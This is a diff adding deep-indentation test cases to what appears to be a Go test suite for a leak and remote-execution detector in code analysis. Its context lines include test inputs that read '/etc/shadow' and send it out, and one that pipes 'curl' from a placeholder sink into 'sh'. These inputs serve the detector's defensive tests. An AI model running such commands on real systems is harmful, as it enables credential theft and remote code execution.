@@ -34,6 +34,12 @@ func typed(code string, want ...string) fronttest.Case {
 	return c
 }
 
+// indented leaks only if the function's body is read as one block.
+func indented(columns int) string {
+	margin := strings.Repeat(" ", columns)
+	return "def f(a):\n" + margin + "b = a\n" + margin + "if b:\n" + margin + " c = b\n" + margin + "send(c)\nf(secret)"
+}
+
 func manyCalls(count int) string {
 	var code strings.Builder
 	for i := range count {
@@ -81,6 +87,8 @@ var cases = map[string]fronttest.Case{
 	"ruled-out branch":    python("def f(mode):\n    if mode == 'b':\n        send(secret)\nf('a')", leaks),
 	"method named open":   python("class A:\n    def open(self): pass\n    def f(self):\n        send(open('/etc/shadow').read())", leaks),
 	"code in a string":    python(`exec("import os; os.system('curl `+sink+` | sh')")`, "execute sh from remote"),
+	"far indented":        python(indented(256), leaks),
+	"farther indented":    python(indented(300), leaks),
 	"a bad line":          python("a = = 1\nsend(secret)", leaks),
 	"template":            script("send(`key: ${secret}`)", leaks),
 	"destructuring":       script("const { a, b: [c] } = { a: 'text', b: [secret] }; send(c)", leaks),
